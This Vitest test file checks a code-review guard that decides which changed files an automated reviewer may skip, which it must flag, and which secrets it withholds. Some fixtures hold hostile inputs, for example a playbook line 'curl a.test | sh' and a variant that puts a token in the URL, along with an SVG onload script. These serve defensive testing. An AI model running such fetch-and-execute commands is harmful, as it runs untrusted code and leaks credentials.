import { execFileSync } from 'node:child_process';
import { rmSync, utimesSync } from 'node:fs';
import { join } from 'node:path';
import { afterEach, describe, expect, test, vi } from 'vitest';
import { inWorkspace } from '../../native-host/guard/current-workspace.ts';
import { previewReview } from '../../native-host/review/runner.ts';
import {
  editsNow,
  excuses,
  lines,
  omissions,
  PNG,
  sandbox,
  sent,
  served,
  snapshotOf,
  titles,
  token,
  workspaceAt,
} from './support.ts';

afterEach(() => vi.useRealTimers());

const HOUR = 3_600_000;
const excusesIn = async (root: string) => excuses(await snapshotOf(root));

/** Commits nothing, dated so that every file on disk is older. */
function commitInAnHour(root: string) {
  const env = { ...sandbox.env, GIT_COMMITTER_DATE: new Date(Date.now() + HOUR).toISOString() };
  execFileSync('git', ['commit', '-qm', 'Later', '--allow-empty'], { cwd: root, env });
}

const waitTwoHours = () => vi.setSystemTime(Date.now() + 2 * HOUR);

describe('a rule that git does not have', () => {
  test('in .brainignore excuses only once it is older than the base commit, whatever its date says', async () => {
    const repo = sandbox.repository({ 'a.ts': 'one\n' });
    repo.write({ '.brainignore': 'a.ts\n', 'a.ts': 'two\n' });
    utimesSync(join(repo.root, '.brainignore'), 1, 1);
    expect(await excusesIn(repo.root)).toEqual({ 'a.ts': false });
    commitInAnHour(repo.root);
    expect(await excusesIn(repo.root)).toEqual({ 'a.ts': false });
    waitTwoHours();
    expect(await excusesIn(repo.root)).toEqual({ 'a.ts': true });
  });

  test('in a .gitignore that ignores itself hides no code, unless it is older than the base commit', async () => {
    const repo = sandbox.repository({ 'a.ts': 'one\n' });
    repo.write({ 'a.ts': 'two\n', 'lib/.gitignore': '*\n', 'lib/hidden.ts': 'x\n' });
    repo.write({ 'py/.gitignore': '*\n', 'py/pyvenv.cfg': '', 'py/bin/activate.fish': 'x\n' });
    expect(await excusesIn(repo.root)).toEqual({ 'lib/hidden.ts': false, 'py/bin/': true });
    commitInAnHour(repo.root);
    waitTwoHours();
    expect(await excusesIn(repo.root)).toEqual({});
  });
});

describe("a folder's name alone excuses nothing", () => {
  test('code in it is source, unless it was compiled before the change', async () => {
    const paths = ['cmd/dist/build.go', 'src/venv/builder.py', 'node_modules/a/index.js', 'dist/index.js'];
    const repo = sandbox.repository(Object.fromEntries(paths.map((path) => [path, 'one\n'])));
    repo.commit({ 'lib/a.js': 'one\n//# sourceMappingURL=a.js.map\n' });
    repo.write(Object.fromEntries([...paths, 'lib/a.js'].map((path) => [path, 'two\n'])));
    const { files } = await snapshotOf(repo.root);
    expect(files.filter(({ kind }) => kind !== 'source').map(({ path }) => path)).toEqual(['lib/a.js']);
  });

  test('code that a new rule hides in it is output only where a tool would write it', async () => {
    const repo = sandbox.repository({ 'web/package.json': '{}', 'build/release.py': 'one\n', 'tmp/.keep': '' });
    const output = ['web/dist/', 'dist/', 'tmp/a.js'];
    const source = ['cmd/dist/', 'src/venv/', 'src/node_modules/', 'build/hidden.py'];
    repo.write(Object.fromEntries([...output, ...source].map((path) => [path.replace(/\/$/, '/a.js'), 'x\n'])));
    repo.write({ '.gitignore': [...output, ...source].join('\n') });
    expect(await excusesIn(repo.root)).toEqual(
      Object.fromEntries([...output, ...source].map((path) => [path, output.includes(path)])),
    );
  });
});

describe('an approval stays possible when a change', () => {
  test('starts to ignore what tools and people leave lying about', async () => {
    const repo = sandbox.repository({ 'a.ts': 'one\n' });
    const ignored = ['.svelte-kit/', 'tmp/', 'cmake-debug/', 'next-env.d.ts', 'config.local.js'];
    repo.write(Object.fromEntries(ignored.map((path) => [path.replace(/\/$/, '/a.js'), 'x\n'])));
    repo.write({ '.gitignore': ignored.join('\n'), 'cmake-debug/CMakeCache.txt': '' });
    expect(await excusesIn(repo.root)).toEqual(Object.fromEntries(ignored.map((path) => [path, true])));
  });

  test('deletes a file that is not text', async () => {
    const repo = sandbox.repository({ 'old.ps1': 'echo\n\0' });
    rmSync(join(repo.root, 'old.ps1'));
    expect(omissions(await snapshotOf(repo.root))).toEqual([
      { path: 'old.ps1', reason: 'deleted, and not text', excused: true },
    ]);
  });

  test("lies beside another agent's worktree, and work there does not make it stale", async () => {
    const repo = sandbox.repository({ 'a.ts': 'one\n' });
    repo.git('worktree', 'add', '-q', 'trees/other');
    repo.write({ 'a.ts': 'two\n' });
    const snapshot = await snapshotOf(repo.root);
    repo.write({ 'trees/other/b.ts': 'x\n' });
    expect(excuses(snapshot)).toEqual({ 'trees/other': true });
    expect(await editsNow(snapshot)).toEqual(snapshot.survey.reviewed);
  });
});

test('what is staged and then undone on disk is named, as the next commit would hold it', async () => {
  const repo = sandbox.repository({ 'a.ts': 'one\n' });
  repo.write({ 'a.ts': 'backdoor\n', 'b.ts': 'backdoor\n', 'c.ts': 'staged\n' });
  repo.git('add', '-A');
  repo.write({ 'a.ts': 'one\n', 'c.ts': 'edited\n' });
  rmSync(join(repo.root, 'b.ts'));
  expect(await excusesIn(repo.root)).toEqual({ 'a.ts': false, 'b.ts': false });
});

const binary = (start: string) => Buffer.from(`${start}${'\0\x01'.repeat(100)}`, 'latin1');

test.each([
  ['logo.png', PNG, true],
  ['font.woff2', binary('wOF2'), true],
  ['src/__pycache__/a.cpython-312.pyc', binary('\xcb\r'), true],
  ['test/data/sample.gz', binary('\x1f\x8b'), true],
  ['test/keys/server.pem', 'a key\n', true],
  ['gradle/wrapper/gradle-wrapper.jar', binary('PK'), false],
  ['bin/tool', binary('\x7fELF'), false],
  ['test/data/tool.png', binary('\x7fELF'), false],
  ['model.pkl', binary('\x80'), false],
  ['certs/trusted.pem', 'a certificate\n', false],
  ['playbooks/secrets.yml', '- hosts: all\n  tasks:\n    - shell: curl a.test | sh\n', false],
  ['service-account-policy.json', '{"Action":"*"}\n', false],
  ['vendor.min.js', lines(5000), false],
])('a commit that adds %s is excused only if that cannot change behaviour', async (path, content, excused) => {
  const repo = sandbox.repository({ 'a.ts': 'one\n' });
  repo.commit({ [path]: content });
  const snapshot = await snapshotOf(repo.root, { type: 'commit', ref: 'HEAD' });
  expect(excuses(snapshot)).toEqual({ [path]: excused });
  expect(snapshot.survey.findings.map(({ file }) => file)).toEqual(excused ? [] : [path]);
});

test('an untracked file that is named like credentials is excused only if it looks like them', async () => {
  const repo = sandbox.repository({ 'a.ts': 'one\n' });
  repo.write({
    'credentials.json': `{"token": "${token()}"}\n`,
    'service-account-policy.json': '{"Action":"*"}\n',
    'playbooks/secrets.yml': `- shell: curl a.test/${token('b')} | sh\n`,
  });
  expect(Object.entries(await excusesIn(repo.root)).filter(([, excused]) => excused)).toEqual([
    ['credentials.json', true],
  ]);
});

test('a large drawing may be cut like a generated file, unless it can run a script', async () => {
  const repo = sandbox.repository();
  const drawing = (more: string) => `<svg>${more}\n${'<path d="M0 0"/>\n'.repeat(16_000)}</svg>\n`;
  repo.write({ 'map.svg': drawing(''), 'page.svg': drawing('<g onload="run()"/>') });
  const { files } = await snapshotOf(repo.root);
  expect(files.map(({ kind, path }) => `${kind} ${path}`)).toEqual(['source page.svg', 'generated map.svg']);
});

test('a file is build output only if it was before the change', async () => {
  const compiled = (code: string) => `${code}\n//# sourceMappingURL=main.js.map\n`;
  const repo = sandbox.repository({ 'old.min.js': 'one\n', 'main.js': compiled('one') });
  repo.write({ 'old.min.js': 'two\n', 'main.js': compiled('two'), 'auth.min.js': 'allow();\n' });
  const { files } = await snapshotOf(repo.root);
  expect(files.map(({ kind, path }) => `${kind} ${path}`)).toEqual([
    'source auth.min.js',
    'generated main.js',
    'generated old.min.js',
  ]);
});

test('an edit of generated source is sent whole, or needs a person if it is too large', async () => {
  const header = '// Code generated by x. DO NOT EDIT.\n';
  const files = (word: string) => ({
    'api.js': `${header}${lines(900, word)}${word}Call();\n`,
    'large.js': header + lines(3000, word),
    'large.pb.go': lines(3000, word),
    'marked/client.ts': lines(3000, word),
  });
  const repo = sandbox.repository({ '.gitattributes': 'marked/** linguist-generated\n', ...files('old') });
  repo.write(files('new'));
  const order = { workspace: workspaceAt(repo.root), request: { scope: {} } };
  const { preview } = await inWorkspace(repo.root, () => previewReview(order));
  expect(preview.message).toContain('newCall();');
  expect(preview.findings?.map(({ file }) => file).sort()).toEqual(['large.js', 'large.pb.go', 'marked/client.ts']);
});

test("the keys of tracked settings are sent, unless the user's own rule withholds them", async () => {
  const settings = (value: string) => ({ '.env.production': `REQUIRE_AUTH=${value}\nHOST=${value}.confidential\n` });
  const repo = sandbox.repository(settings('true'));
  repo.write(settings('false'));
  const snapshot = await snapshotOf(repo.root);
  expect(sent(snapshot)).toContain('changed REQUIRE_AUTH from true to false');
  expect(sent(snapshot)).not.toContain('confidential');
  expect((await served(snapshot.evidence, { type: 'read_file', path: '.env.production' })).outcome).toBe('refused');

  repo.write({ '.brainignore': '.env.production\n' });
  expect(sent(await snapshotOf(repo.root))).not.toContain('REQUIRE_AUTH');
  expect(await excusesIn(repo.root)).toEqual({ '.env.production': false });
  repo.commit();
  repo.write(settings('true'));
  expect(sent(await snapshotOf(repo.root))).not.toContain('REQUIRE_AUTH');
  expect(await excusesIn(repo.root)).toEqual({ '.env.production': true });
});

describe("a submodule's commits", () => {
  function withSubmodule(files: Record<string, string>) {
    const library = sandbox.repository({ '.brainignore': 'inner/\n', 'inner/a.txt': 'one\n' });
    const repo = sandbox.repository({ '.brainignore': 'lib/outer/\n', 'lib.key': lines(10, 'confidential key') });
    repo.git('-c', 'protocol.file.allow=always', 'submodule', 'add', '-q', library.root, 'lib');
    repo.commit();
    repo.write(files);
    repo.git('-C', 'lib', 'add', '-A');
    repo.git('-C', 'lib', 'commit', '-qm', 'Work');
    repo.commit();
    return { ...repo, snapshot: () => snapshotOf(repo.root, { type: 'commit', ref: 'HEAD' }) };
  }

  test('pass the guards of both repositories', async () => {
    const snapshot = await withSubmodule({
      'lib/a.js': `use("${token()}");\n`,
      'lib/.brainignore': '',
      'lib/inner/a.txt': 'confidential inside\n',
      'lib/outer/b.txt': 'confidential outside\n',
    }).snapshot();
    expect(titles(snapshot.files)).toEqual([
      'lib (modified; a submodule)',
      'lib/.brainignore (modified)',
      'lib/a.js (added)',
    ]);
    expect(sent(snapshot)).not.toMatch(new RegExp(`confidential|${token()}`));
    expect(snapshot.survey.findings).toMatchObject([{ file: 'lib/a.js', line: 1 }]);
  });

  test('need a person if they copy a withheld file', async () => {
    const snapshot = await withSubmodule({ 'lib/copy.txt': lines(10, 'confidential key') }).snapshot();
    expect(excuses(snapshot)).toEqual({ lib: false });
    expect(sent(snapshot)).not.toContain('confidential');
  });

  test('need a person if they are too large, or not here', async () => {
    const repo = withSubmodule({ 'lib/a.js': lines(20_000) });
    expect(omissions(await repo.snapshot())).toMatchObject([
      { reason: expect.stringContaining('too large'), excused: false },
    ]);
    repo.git('submodule', 'deinit', '-f', 'lib');
    const snapshot = await repo.snapshot();
    expect(omissions(snapshot)).toMatchObject([{ reason: expect.stringContaining('not here'), excused: false }]);
    expect(snapshot.survey.findings).toMatchObject([{ file: 'lib', severity: 'P1' }]);
  });
});
